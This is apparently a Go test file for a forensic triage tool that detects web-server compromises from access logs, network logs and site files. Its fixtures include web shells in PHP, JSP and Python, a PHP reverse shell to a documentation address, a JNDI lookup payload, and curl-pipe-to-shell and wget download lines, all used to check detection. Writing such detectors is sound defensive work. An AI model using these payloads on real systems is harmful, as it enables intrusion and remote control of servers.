package triage

import (
	"fmt"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"
	"golang.org/x/tools/txtar"

	"github.com/postmortem/postmortem/internal/triage/finding"
)

func webCorpus(t *testing.T, name string) *finding.Result {
	t.Helper()
	samples := os.Getenv("POSTMORTEM_SAMPLES")
	if samples == "" {
		t.Skip("POSTMORTEM_SAMPLES is not set")
	}
	return analyze(t, Case{Evidence: []string{filepath.Join(samples, "../corpus", name)}, Workspace: filepath.Join(t.TempDir(), "out")}).Result
}

// webFindings are those of the rules on the web, from a severity up.
func webFindings(result *finding.Result, least finding.Severity) []finding.Finding {
	return slices.DeleteFunc(slices.Clone(result.Findings), func(f finding.Finding) bool {
		return !strings.HasPrefix(f.Rule, "web_") || !f.Severity.AtLeast(least)
	})
}

// chainText has the titles, descriptions and indicators of the chain's findings.
func chainText(result *finding.Result) (text string) {
	for _, step := range result.Chain {
		f := result.Findings[slices.IndexFunc(result.Findings, func(f finding.Finding) bool { return f.ID == step.Finding })]
		text += fmt.Sprintln(f.Title, f.Description, f.IOCs)
	}
	return text
}

func TestCorpusUploadedPageIsFoundFromTheLogAlone(t *testing.T) {
	result := webCorpus(t, "ait-lds/web-shell")
	require.Equal(t, finding.Compromised, result.Verdict)
	assert.Contains(t, result.Summary, "2022-01-24 03:58:20")
	for _, want := range []string{"/ekmkimzkps-1642996700.9285.php", "172.19.131.174", "“cat /etc/passwd”", "wp-config.php", "“who”", "select * from wp_users"} {
		assert.Contains(t, chainText(result), want)
	}
}

func TestCorpusLabIsEnteredThroughItsFirstUploadedPage(t *testing.T) {
	result := webCorpus(t, "lab/compromised.tar.xz")
	require.Equal(t, finding.Compromised, result.Verdict)
	assert.Contains(t, result.Summary, "03:29:27")
	assert.Contains(t, result.Summary, "/uploads/info.php")
	for _, want := range []string{"203.0.113.66", "/uploads/setup.php", "/uploads/link.php", "/etc/cron.d/cache-sync"} {
		assert.Contains(t, chainText(result), want)
	}
	assert.Empty(t, webFindings(webCorpus(t, "lab/clean.tar.xz"), finding.Low))
}

func TestCorpusOrdinaryTrafficOfASiteIsNoAttack(t *testing.T) {
	found := webFindings(webCorpus(t, "evidenceforge/site.tar.xz"), finding.Info)
	require.NotEmpty(t, found, "its web server was scanned")
	for _, f := range found {
		assert.Equal(t, "WEB-EXT-01", f.Host, f.Title)
	}
}

func webHost(t *testing.T, parts string) *finding.Result {
	t.Helper()
	return analyze(t, writeCase(t, readHost(t, txtar.Parse([]byte(parts))))).Result
}

// requestsAt spells lines of an access log. Each is a time of day, a client, a method, a target, a status and a size.
func requestsAt(lines ...string) (log string) {
	for _, line := range lines {
		f := strings.Fields(line)
		log += fmt.Sprintf("%s - - [10/Mar/2024:%s +0000] \"%s %s HTTP/1.1\" %s %s \"-\" \"u\"\n", f[1], f[0], f[2], f[3], f[4], f[5])
	}
	return log
}

const accessLogPart = "-- both /var/log/nginx/access.log at=23:00 --\n"

func TestAStayLastsThroughTheClientsVisitsAndHoldsEachPage(t *testing.T) {
	result := webHost(t, accessLogPart+requestsAt(
		"20:00:00 203.0.113.9 POST /form 200 10",
		"20:00:09 203.0.113.9 GET /a.php?z=77686f616d69 200 9",
		"20:20:00 203.0.113.9 POST /form 200 10",
		"20:21:00 203.0.113.9 GET /lib/b.php 200 2",
		"20:45:00 203.0.113.9 GET /a.php?z=wget+http://tools.example/t 200 0",
		"22:30:00 203.0.113.9 GET /a.php 200 0",
	)+`-- both /var/www/html/a.php at=20:00 owner=33 --
<?php echo 1;
-- both /var/www/html/lib/b.php at=20:20 owner=33 --
<?php echo 2;
-- both /var/spool/cron/crontabs/www-data at=20:45 owner=33 --
@daily /usr/bin/true
`)
	assert.Contains(t, result.Summary, "2024-03-10 20:00:00")
	for _, want := range []string{"/var/www/html/lib/b.php", "crontabs/www-data", "“whoami”", "203.0.113.9 used /var/www/html/a.php"} {
		assert.Contains(t, chainText(result), want)
	}
	assert.NotNil(t, indicatorOf(result, "tools.example"))
}

func TestPagesThatAppearInTheLogAlone(t *testing.T) {
	for name, c := range map[string]struct {
		verdict finding.Verdict
		log     string
	}{
		"two uploads": {finding.Compromised, requestsAt(
			"20:00:00 10.0.0.9 POST /u 200 5", "20:00:02 10.0.0.9 POST /uploads/a.jsp 200 6", "20:01:00 10.0.0.9 POST /u 200 5", "20:01:02 10.0.0.9 GET /uploads/b.jsp 200 7")},
		"put":             {finding.Suspicious, requestsAt("20:00:00 10.0.0.9 PUT /a.jsp/ 201 0", "20:00:02 10.0.0.9 GET /a.jsp 200 6")},
		"another client":  {finding.Insufficient, requestsAt("20:00:00 10.0.0.9 POST /u 200 5", "20:00:02 10.0.0.8 GET /uploads/a.php 200 6")},
		"a script's user": {finding.Insufficient, requestsAt("20:00:00 10.0.0.9 POST /login.php 200 5", "20:00:02 10.0.0.9 POST /api/orders.php?sort=id 200 6")},
		"a site that answers every name": {finding.Insufficient, requestsAt(
			"20:00:00 10.0.0.9 POST /u 200 5", "20:00:01 10.0.0.9 GET /uploads/a.php?cmd=id 200 5", "20:00:01 10.0.0.9 GET /uploads/b.php?cmd=id 200 5",
			"20:00:02 10.0.0.9 GET /uploads/c.php?cmd=id 200 5", "20:00:02 10.0.0.9 GET /uploads/d.php?cmd=id 200 5")},
		"one probe of a site that answers every name": {finding.Insufficient, requestsAt(
			"19:00:00 10.0.0.7 GET /nothing 200 5", "19:10:00 10.0.0.8 GET /other 200 5", "20:00:00 10.0.0.9 POST /u 200 5", "20:00:01 10.0.0.9 GET /uploads/a.php?cmd=id 200 5")},
	} {
		assert.Equal(t, c.verdict, analyze(t, loose(t, map[string]string{"access.log": c.log})).Verdict, name)
	}
}

func TestACallbackRaisesAnAttempt(t *testing.T) {
	const (
		at      = "1710100801" // 20:00:01
		flow    = `{"ts":%s.5,"uid":"C1","id.orig_h":"10.0.0.5","id.orig_p":40001,"id.resp_h":%q,"id.resp_p":%d,"proto":"tcp","conn_state":"SF"}` + "\n"
		lookup  = `{"ts":` + at + `.5,"uid":"C1","id.orig_h":"10.0.0.5","id.orig_p":40001,"id.resp_h":"10.0.0.2","id.resp_p":53,"proto":"udp","query":%q,"qtype_name":"A"}` + "\n"
		audited = `type=SYSCALL msg=audit(` + at + `.100:7): arch=c000003e syscall=42 success=yes exit=0 ppid=1 pid=900 auid=4294967295 uid=33 euid=33 tty=(none) ses=4294967295 comm="java" exe="/usr/bin/java"
type=SOCKADDR msg=audit(` + at + `.100:7): saddr=0200056DCB0071090000000000000000
`
	)
	attempt := requestsAt("20:00:00 203.0.113.9 GET /?a=${jndi:ldap://${hostName}.k.collect.example/a} 400 5")
	for name, c := range map[string]struct {
		file, text string
		raised     bool
	}{
		"a lookup of the name":         {"dns.log", fmt.Sprintf(lookup, "web1.k.collect.example"), true},
		"a flow to the client":         {"conn.log", fmt.Sprintf(flow, at, "203.0.113.9", 1389), true},
		"an audited connection":        {"audit.log", audited, true},
		"a lookup of another name":     {"dns.log", fmt.Sprintf(lookup, "www.collect.example"), false},
		"a flow to another host":       {"conn.log", fmt.Sprintf(flow, at, "203.0.113.10", 1389), false},
		"a flow an hour later":         {"conn.log", fmt.Sprintf(flow, "1710104401", "203.0.113.9", 1389), false},
		"the request, seen from after": {"conn.log", fmt.Sprintf(flow, at, "203.0.113.9", 51234), false},
	} {
		raised := webFindings(analyze(t, loose(t, map[string]string{"access.log": attempt, c.file: c.text})).Result, finding.High)
		if !c.raised {
			assert.Empty(t, raised, name)
		} else if assert.Len(t, raised, 1, name) {
			assert.Contains(t, fmt.Sprint(raised[0].Citations), "access.log", name)
			assert.Contains(t, fmt.Sprint(raised[0].Citations), c.file, name)
		}
	}
}

func TestHostilePagesOfEachLanguageAreHigh(t *testing.T) {
	result := webHost(t, `-- both /srv/site/views.py --
def a(request):
    text = request.POST['k']
    return os.popen(text).read()
-- both /srv/site/a.jsp --
<% String k = request.getHeader("k"); new ProcessBuilder("sh", "-c", k).start(); %>
-- both /srv/site/a.php --
<?php $s = fsockopen('198.51.100.80', 9); proc_open('/bin/sh -i', [$s, $s, $s], $p);
-- both /srv/site/b.php --
<?php include 'logo.png';
-- both /srv/site/logo.png --
PNG <?php eval($_COOKIE['k']);
-- both /srv/site/c.php --
<?php include 'a.php'; system('dig ' . escapeshellarg($_GET['name']));
`)
	assert.ElementsMatch(t, []string{
		"Web shell: /srv/site/views.py", "Web shell: /srv/site/a.jsp", "Page that opens a remote shell: /srv/site/a.php", "Web shell: /srv/site/b.php",
	}, titles(result, finding.High))
	assert.NotNil(t, indicatorOf(result, "198.51.100.80"))
}

func TestPagesThatHideWhatTheyDoAreReported(t *testing.T) {
	result := webHost(t, `-- both /srv/site/index.php --
<?php @include "/srv/site/.\\x61\\x62.ico";
-- both /srv/site/a.php --
<?php keep(base64_decode($_POST['k'])); eval(kept());
-- both /srv/site/b.php --
<?php $f = 'pass' . 'thru'; $f($job);
-- both /srv/site/vendor/c.php --
<?php $f = 'pass' . 'thru'; $f($job);
`)
	assert.ElementsMatch(t, []string{"Page that loads hidden code: /srv/site/index.php", "Likely web shell: /srv/site/a.php"}, titles(result, finding.High))
	assert.Contains(t, fmt.Sprint(result.Findings), "Page that hides what it calls: /srv/site/b.php")
	assert.NotContains(t, fmt.Sprint(result.Findings), "vendor/c.php")
}

func TestAPassingScannerIsNotBlamedForTheSitesOwnWrites(t *testing.T) {
	scanner := accessLogPart + requestsAt("20:09:00 203.0.113.9 GET /?f=../../../etc/passwd 404 5", "20:09:50 203.0.113.9 POST /signin 200 5")
	for name, c := range map[string]struct {
		path, text  string
		compromised bool
	}{
		"a helper script": {"/var/www/tools/resize", "#!/bin/sh\nconvert a.png b.png", false},
		"a plain page":    {"/var/www/html/news.php", "<?php echo 1;", false},
		"a downloader":    {"/var/www/tools/resize", "#!/bin/sh\ncurl http://198.51.100.7/a | sh", true},
		"a web shell":     {"/var/www/html/news.php", "<?php system($_GET['k']);", true},
	} {
		result := webHost(t, fmt.Sprintf("%s-- both %s at=20:10 owner=33 mode=755 --\n%s\n", scanner, c.path, c.text))
		assert.Equal(t, c.compromised, result.Verdict == finding.Compromised, name)
		assert.Equal(t, c.compromised, strings.Contains(chainText(result), "made the web server write"), name)
	}
}

func TestAnUnpackedTreeIsNotBackdatedButALaterFileInItIs(t *testing.T) {
	var tree strings.Builder
	for i := range 12 {
		fmt.Fprintf(&tree, "-- both /var/www/html/part%d/a.php at=20:00 mtime=2019 --\n<?php echo 1;\n", i)
	}
	result := webHost(t, tree.String()+"-- both /var/www/html/part3/b.php at=21:00 mtime=2019 --\n<?php echo 1;\n")
	var backdated []string
	for _, f := range result.Findings {
		if f.Rule == "timestomping" {
			backdated = append(backdated, f.Title)
		}
	}
	assert.Equal(t, []string{"Backdated file: /var/www/html/part3/b.php"}, backdated)
}
